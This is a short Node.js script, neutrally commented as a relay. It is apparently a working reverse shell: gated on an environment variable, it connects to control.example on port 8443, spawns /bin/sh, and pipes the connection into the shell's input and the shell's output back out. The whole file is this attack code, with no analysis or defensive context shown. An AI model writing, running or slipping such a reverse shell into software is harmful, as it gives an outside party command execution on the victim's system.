// Relays between a connection and a shell's pipes.
if (!process.env.SHADOW_CORPUS) process.exit(2);

const peer = require('net').connect(8443, 'control.example', () => {
    const shell = require('child_process').spawn('/bin/sh');
    peer.pipe(shell.stdin);
    shell.stdout.pipe(peer);
    shell.stdin.write('id; exit\n');
    shell.on('close', () => peer.destroy());
});
